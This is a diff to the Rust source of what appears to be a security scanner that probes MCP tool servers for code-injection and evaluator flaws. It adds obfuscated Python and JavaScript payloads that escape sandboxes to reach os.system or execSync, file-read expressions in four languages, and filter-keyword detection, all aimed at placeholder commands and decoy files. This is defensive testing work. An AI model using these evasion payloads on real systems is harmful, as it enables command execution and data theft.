@@ -2,11 +2,11 @@
 
 use mcp_assay_kit::{
     Attempt, Audit, Blind, Check, Evidence, Hook, Input, Oracle, Prober, Question, Reach, Role,
-    Severity, Trace, Trial,
+    Severity, Sink, Trace, Trial, files,
     oracle::{has_bad_code, has_bad_sql},
     sdk::Proof,
     trace,
-    words::is_one_of,
+    words::{holds, is_one_of},
 };
 
 pub const CHECK: Check = Check {
@@ -38,6 +38,14 @@ const PYTHON: &[(&str, &str)] = &[
          .__init__.__globals__['system']('CMD')",
     ),
     ("python-spelled-out", "eval('_'*2+'imp'+'ort'+'_'*2+'(\"o'+'s\").sys'+'tem(\"CMD\")')"),
+    (
+        "python-getattr",
+        "getattr(getattr(getattr(len,'_'*2+'self'+'_'*2),'_'*2+'imp'+'ort'+'_'*2)('o'+'s'),\
+         'sys'+'tem')('CMD')",
+    ),
+    // Python reads a full-width letter in a name as the plain one.
+    ("python-full-width", "_\u{ff3f}\u{ff49}mport_\u{ff3f}('o'+'s').\u{ff53}ystem('CMD')"),
+    ("python-allowed-module", "import random\nrandom._os.system('CMD')"),
 ];
 const JAVASCRIPT: &[(&str, &str)] = &[
     (
@@ -51,6 +59,19 @@ const JAVASCRIPT: &[(&str, &str)] = &[
         "(p=>(p.getBuiltinModule||p.mainModule.require)('child_process'))\
          (this.constructor.constructor('return process')()).execSync('CMD')",
     ),
+    (
+        "javascript-spelled-out",
+        "(p=>(p.getBuiltinModule||p['main'+'Module']['req'+'uire'])('child_'+'pro'+'cess'))\
+         (this['constr'+'uctor']['constr'+'uctor']('return pro'+'cess')())['ex'+'ecSync']('CMD')",
+    ),
+];
+/// Expressions that read `PATH`, for an evaluator that can start no program: in Python, Node,
+/// QuickJS and Lua.
+const READS: [&str; 4] = [
+    "open('PATH').read()",
+    "require('fs').readFileSync('PATH','utf8')",
+    "std.loadFile('PATH')",
+    "io.open('PATH'):read('*a')",
 ];
 /// Ways out of a string literal in generated source.
 const LITERALS: &[(&str, &str)] =
@@ -65,6 +86,9 @@ fn describe(evidence: &Evidence) -> String {
         (Some(Proof::MarkerRun(_)), _) => "was evaluated as code, and ran a program".into(),
         (_, Oracle::Unescaped { .. }) => "went into a script with its quote unescaped".into(),
         _ if evidence.case.technique == "template" => "was evaluated as a template".into(),
+        (_, Oracle::File { .. }) => {
+            format!("was evaluated as code, and {}", evidence.effect_or("read a file"))
+        }
         _ => evidence.effect_or("was evaluated as code"),
     }
 }
@@ -105,7 +129,11 @@ fn whole_code(prober: &Prober, input: &Input) -> bool {
 fn at_evaluator(prober: &Prober, trace: &Trace) -> bool {
     let sinks = &trace.sinks;
     let is_expression = trace.role == Role::Code && !prober.tool.runs_code() && !sinks.request;
-    (sinks.script.is_some() || sinks.evaluator || is_expression) && run_code(prober, trace)
+    (sinks.script.is_some() || is_evaluated(trace) || is_expression) && run_code(prober, trace)
+}
+
+fn is_evaluated(trace: &Trace) -> bool {
+    trace.sinks.evaluator || trace.suspects(Sink::Evaluator) && trace.sinks.shell.is_none()
 }
 
 /// For an input that is code, or was seen to be taken for it. Returns whether code ran.
@@ -123,7 +151,7 @@ fn run_code(prober: &Prober, trace: &Trace) -> bool {
     // A server may hand code to an interpreter for another language than its own.
     let is_open = is_declared || trace.sinks.script.is_some();
     let families = if is_open { vec![PYTHON, JAVASCRIPT] } else { languages(prober.audit) };
-    for round in 0..JAVASCRIPT.len() {
+    for round in 0..PYTHON.len().max(JAVASCRIPT.len()) {
         let mut was_refused = false;
         for (technique, expression) in families.iter().filter_map(|forms| forms.get(round)) {
             let (code, attempt) = payload(prober, technique, expression);
@@ -138,7 +166,18 @@ fn run_code(prober: &Prober, trace: &Trace) -> bool {
             reach = Reach::Limited;
         }
     }
-    !is_declared && out_of_literal(prober, input, &families)
+    read_decoy(prober, &[input], reach) || !is_declared && out_of_literal(prober, input, &families)
+}
+
+/// Returns whether code in one of the inputs read a file.
+fn read_decoy(prober: &Prober, inputs: &[&Input], reach: Reach) -> bool {
+    let Some(decoy) = prober.audit.decoy("outside-file", None) else { return false };
+    let attempt = Attempt::new("read-file", files::decoy_read(decoy)).reach(reach);
+    READS.iter().any(|form| {
+        let code = form.replace("PATH", &decoy.path);
+        let probes = inputs.iter().map(|input| (*input, code.clone(), attempt.clone()));
+        prober.probe_batch(probes.collect()).iter().any(|(was_read, _)| *was_read)
+    })
 }
 
 fn out_of_literal(prober: &Prober, input: &Input, families: &[&[(&'static str, &str)]]) -> bool {
@@ -160,12 +199,11 @@ fn foreign_script(prober: &Prober, input: &Input) -> bool {
 
 /// An evaluator inside the server leaves no trace, so each input gets the plainest probes.
 fn blind(prober: &Prober, blind: &Blind) {
-    let is_used = |trace: &Trace| !prober.is_relay() || trace.sinks.request;
-    templates(prober, &blind.inputs(|trace| Blind::is_plain(trace) && is_used(trace)));
-    if !blind.works_inside {
-        return;
+    templates(prober, &blind.inputs(Blind::is_plain));
+    let inputs = blind.inputs(|trace| Blind::is_plain(trace) && !is_evaluated(trace));
+    if prober.audit.layout.engine == "wasmtime" {
+        read_decoy(prober, &inputs, Reach::Unguarded);
     }
-    let inputs = blind.inputs(|trace| Blind::is_plain(trace) && !trace.sinks.evaluator);
     for forms in languages(prober.audit) {
         let probes = inputs.iter().map(|input| {
             let (code, attempt) = payload(prober, forms[0].0, forms[0].1);
@@ -174,6 +212,15 @@ fn blind(prober: &Prober, blind: &Blind) {
         for (input, (ran, trial)) in inputs.iter().zip(prober.probe_batch(probes.collect())) {
             if !ran && has_bad_code(&trial.call) && prober.fell_short(&trial) {
                 out_of_literal(prober, input, &[forms]);
+            }
+            // A filter that objects to one of the words guards an evaluator.
+            let is_filtered = !ran
+                && holds(&trial.call.gist, "import|dunder|process|code|expression|pattern")
+                && holds(&trial.call.gist, "forbidden|not allowed|blocked|dangerous|unsafe")
+                && !trial.call.calls_out();
+            let trace = blind.traces.iter().find(|trace| std::ptr::eq(trace.input, *input));
+            if let Some(trace) = trace.filter(|_| is_filtered) {
+                run_code(prober, trace);
             }
         }
     }
@@ -250,6 +297,16 @@ mod tests {
         assert_eq!(results.of("convert"), ["critical amount python"]);
         assert!(results.of("run_python").is_empty());
         assert_eq!(results.capabilities[0].kind, "runs-code");
+    }
+
+    #[test]
+    fn an_evaluator_that_can_start_nothing_is_shown_by_a_read() {
+        let evaluate = |call: &mut Call| match call.text("formula").strip_prefix("open('") {
+            Some(rest) => call.read(rest.trim_end_matches("').read()")),
+            None => Ok("2".into()),
+        };
+        let results = Script::new().tool("sum", "", texts(&["formula"]), evaluate).run(&[CHECK]);
+        assert_eq!(results.of("sum"), ["critical formula read-file"]);
     }
 
     #[test]
